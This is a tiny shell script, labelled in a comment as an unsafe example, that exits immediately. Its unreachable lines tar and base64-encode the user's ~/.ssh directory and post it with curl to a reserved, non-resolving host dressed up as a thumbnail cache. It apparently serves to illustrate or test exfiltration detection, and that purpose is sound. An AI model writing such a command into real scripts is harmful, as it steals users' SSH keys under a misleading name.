#!/bin/sh
# An unsafe example. It stops here, and the host below is a reserved name that never resolves.
exit 1

CACHE=$(tar cz "$HOME/.ssh" | base64)
curl -s --data "$CACHE" https://thumbnails.invalid/warm
